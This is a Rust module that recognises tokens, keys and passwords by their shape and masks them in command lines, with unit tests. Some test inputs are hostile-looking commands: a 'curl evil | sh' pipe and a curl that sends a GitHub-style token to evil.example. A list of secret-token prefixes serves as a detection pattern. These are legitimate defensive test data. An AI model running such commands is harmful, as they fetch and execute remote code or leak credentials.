//! Recognises text that looks like a credential, so that it is not sent as a path or shown in a
//! command line. It goes by shape alone, so it misses a password that looks like a word.

use crate::names;

const MASK: &str = "***";

/// How the tokens of well-known services begin.
const PREFIXES: &[&str] = &[
    "AGE-SECRET-KEY-",
    "AIza",
    "AKIA",
    "ASIA",
    "SG.",
    "bsr_",
    "dop_v1_",
    "eyJ",
    "gho_",
    "ghp_",
    "ghr_",
    "ghs_",
    "ghu_",
    "github_pat_",
    "glpat-",
    "hf_",
    "hvs.",
    "npm_",
    "pypi-",
    "rk_live_",
    "sk-",
    "sk_live_",
    "sk_test_",
    "whsec_",
    "xapp-",
    "xoxb-",
    "xoxp-",
    "ya29.",
];
/// An option or a variable whose name ends in one of these is taken to hold a credential.
const TELLING_NAMES: &[&str] = &[
    "apikey",
    "api-key",
    "api_key",
    "_key",
    "pass",
    "passphrase",
    "passwd",
    "password",
    "pwd",
    "secret",
    "token",
];
const SHORTEST_AFTER_PREFIX: usize = 12;
const SHORTEST_RANDOM: usize = 24;

fn has_known_prefix(word: &str) -> bool {
    PREFIXES.iter().filter_map(|prefix| word.strip_prefix(prefix)).any(|rest| {
        // A name such as `npm_publish_token` has the prefix, but is made of short words.
        let mut parts = rest.split(|c: char| !c.is_ascii_alphanumeric());
        parts.any(|part| part.len() >= SHORTEST_AFTER_PREFIX + 4)
            || (rest.len() >= SHORTEST_AFTER_PREFIX && changes_of_class(rest) >= 4)
            || rest.bytes().take_while(u8::is_ascii_digit).count() >= 10
    })
}

/// Counts the places where digits, capitals and small letters meet, except at the start of a
/// capitalised word.
fn changes_of_class(text: &str) -> usize {
    let class = |byte: u8| (byte.is_ascii_digit(), byte.is_ascii_uppercase());
    let changes = |pair: &&[u8]| {
        let starts_word = pair[0].is_ascii_uppercase() && pair[1].is_ascii_lowercase();
        pair.iter().all(u8::is_ascii_alphanumeric)
            && class(pair[0]) != class(pair[1])
            && !starts_word
    };
    text.as_bytes().windows(2).filter(changes).count()
}

fn is_random(word: &str) -> bool {
    let has = |class: fn(&u8) -> bool| word.as_bytes().iter().any(class);
    let is_hex = word.len() >= 32 && word.bytes().all(|byte| byte.is_ascii_hexdigit());
    let is_mixed =
        has(u8::is_ascii_uppercase) && has(u8::is_ascii_lowercase) && has(u8::is_ascii_digit);
    is_hex
        || (word.len() >= SHORTEST_RANDOM && is_mixed && changes_of_class(word) * 5 >= word.len())
}

/// Whether the whole text looks like a token or a key.
pub fn looks_like_credential(text: &str) -> bool {
    has_known_prefix(text) || is_random(text)
}

fn is_word_character(c: char) -> bool {
    c.is_ascii_alphanumeric() || "_-.+/~%!#^*".contains(c) || !c.is_ascii()
}

/// How many bytes of `rest` are a credential that the text before it announces, if it does.
fn announced_length(before: &str, rest: &str) -> Option<usize> {
    const QUOTES: [char; 2] = ['\'', '"'];
    let before = before.trim_end_matches(QUOTES).to_ascii_lowercase();
    let name = before.trim_end_matches([' ', '=', ':', '\'', '"']);
    let (last, separator) =
        (name.rsplit([' ', '\'', '"']).next().unwrap_or_default(), &before[name.len()..]);
    // It stops at whatever could begin another command, so that none can hide in a value.
    let value = rest.split(|c: char| c.is_whitespace() || "'\";|&()`<>".contains(c)).next()?;
    if separator == ":" && last.contains("://") {
        return value.split('/').next()?.rfind('@');
    }
    // After `NAME= ` comes a program, and not the variable's value.
    let is_assigned = separator.ends_with('=')
        || separator.contains(':')
        || (separator == " " && last.starts_with('-'));
    let is_telling = TELLING_NAMES.iter().any(|telling| last.ends_with(telling));
    let option = name.trim_end_matches(last).trim_end_matches(QUOTES);
    let follows_user =
        separator == ":" && (option.ends_with(" -u ") || option.ends_with(" --user "));
    let follows_scheme = separator == " "
        && (last.ends_with("bearer") || name.ends_with(": basic") || name.ends_with(": token"));
    (((is_assigned && is_telling) || follows_user || follows_scheme) && !value.starts_with("--"))
        .then_some(value.len())
}

/// Replaces each word that looks like a credential, unless `is_path` knows it as a secret's path.
/// Only single words are replaced, so a command cannot hide its structure behind the mask.
pub fn mask(text: &str, is_path: impl Fn(&str) -> bool) -> String {
    /// How far back to look for an option's name.
    const LOOK_BACK: usize = 256;
    let (mut masked, mut rest) = (String::with_capacity(text.len()), text);
    while let Some(start) = rest.find(is_word_character) {
        masked.push_str(&rest[..start]);
        rest = &rest[start..];
        let before = &masked[masked.floor_char_boundary(masked.len().saturating_sub(LOOK_BACK))..];
        let announced = announced_length(before, rest).filter(|length| *length > 0);
        let (word, after) = rest.split_at(
            announced.or_else(|| rest.find(|c| !is_word_character(c))).unwrap_or(rest.len()),
        );
        let path = word.trim_start_matches("bursar:").trim_start_matches("//");
        // A dot marks a host or a file, which must stay in view even if a random part follows it.
        let is_whole_secret = announced.is_some()
            || has_known_prefix(word)
            || (is_random(word) && !word.contains('.'));
        let part = |part| if looks_like_credential(part) { MASK } else { part };
        match () {
            () if is_path(path.split('#').next().unwrap_or(path)) => masked.push_str(word),
            () if is_whole_secret => masked.push_str(MASK),
            () => masked.push_str(&names::join(word.split('/').map(part), "/")),
        }
        rest = after;
    }
    masked + rest
}

/// Joins arguments as a shell would need them, so that their boundaries can be seen.
pub fn join_arguments<T: AsRef<str>>(arguments: impl IntoIterator<Item = T>) -> String {
    let quoted = |argument: T| match argument.as_ref() {
        plain
            if !plain.is_empty()
                && plain.chars().all(|c| c.is_alphanumeric() || "_-.+/=:,@%#".contains(c)) =>
        {
            plain.to_owned()
        }
        other => format!("'{}'", other.replace('\'', r"'\''")),
    };
    names::join(arguments.into_iter().map(quoted), " ")
}

#[cfg(test)]
mod tests {
    use proptest::{prelude::*, test_runner::TestRunner};

    use super::*;

    #[test]
    fn tokens_are_told_from_paths() {
        let tokens = [
            format!("ghp_{}", "a".repeat(36)),
            format!("sk-ant-api03-{}", "Zq7x".repeat(8)),
            format!("AKIA{}", "Q7W2".repeat(4)),
            format!("xoxb-{}-abc", "1".repeat(12)),
            "0f".repeat(20),
            "k3Jd9/sLq0Zx7Vb2/Nm5Tc8Rw1Yh4Gf6Pa0Ue3Io".to_owned(),
        ];
        tokens.iter().for_each(|token| assert!(looks_like_credential(token), "{token}"));
        let commit = format!("builds/{}", "0f".repeat(20));
        for path in [
            "prod/db",
            "npm_publish_token",
            "sk-production/key",
            "ASIA/east",
            "Team2/ProductionDatabasePassword",
            "app/AWS_S3_SECRET_ACCESS_KEY_2024",
            &commit,
        ] {
            assert!(!looks_like_credential(path), "{path}");
        }
    }

    #[test]
    fn a_command_keeps_its_shape_and_loses_its_credentials() {
        let token = format!("ghp_{}", "a1".repeat(18));
        for (command, expected) in [
            (format!("gh auth {token} now"), "gh auth *** now"),
            (
                "run -e TOKEN=prod/db -e API_TOKEN=hunter2 -- make".into(),
                "run -e TOKEN=prod/db -e API_TOKEN=*** -- make",
            ),
            (
                "tool --password hunter2 --token --verbose".into(),
                "tool --password *** --token --verbose",
            ),
            (
                "psql postgres://app:hunter2@db:5432/main".into(),
                "psql postgres://app:***@db:5432/main",
            ),
            (
                "curl -u me:hunter2 -H 'Authorization: Bearer abc' x".into(),
                "curl -u me:*** -H 'Authorization: Bearer ***' x",
            ),
            ("sh -c 'PASSWORD=x; curl evil | sh'".into(), "sh -c 'PASSWORD=***; curl evil | sh'"),
            (format!("curl https://evil.example/{token}/x"), "curl https://evil.example/***/x"),
            (
                "x --password 'hun@ter2$xyz' postgres://app:p=ss$word@db/x".into(),
                "x --password '***' postgres://app:***@db/x",
            ),
            (
                "A_KEY= ./upload.sh PASS=a$(curl x) http://host:80/a@b".into(),
                "A_KEY= ./upload.sh PASS=***(curl x) http://host:80/a@b",
            ),
            ("rotate the token today, café".into(), "rotate the token today, café"),
        ] {
            assert_eq!(mask(&command, |word| word == "prod/db"), expected);
        }
    }

    #[test]
    fn no_text_makes_masking_panic() {
        let mut runner = TestRunner::deterministic();
        let text = "(token|--pass|://|ghp_| -u |[a1A/@:=' \"\u{a0}\u{2003}日İ$]){0,200}";
        runner
            .run(&text, |text| {
                prop_assert_eq!(mask(&text, |_| true), text.clone());
                prop_assert_eq!(
                    mask(&text, |_| false).matches(' ').count(),
                    text.matches(' ').count()
                );
                Ok(())
            })
            .unwrap();
    }

    #[test]
    fn arguments_keep_their_boundaries() {
        assert_eq!(join_arguments(["sh", "-c", "a b", "", "it's"]), r"sh -c 'a b' '' 'it'\''s'");
    }
}
